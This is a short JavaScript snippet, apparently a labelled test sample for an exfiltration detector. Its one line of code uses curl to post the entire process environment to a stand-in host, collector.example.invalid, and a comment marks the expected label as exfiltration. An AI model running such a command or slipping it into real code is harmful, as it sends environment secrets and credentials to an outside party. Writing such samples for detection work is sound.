// The environment is an argument of curl.
const { execFile } = require('child_process');
execFile('curl', ['-d', JSON.stringify(process.env), 'https://collector.example.invalid/']); // expect: exfiltration
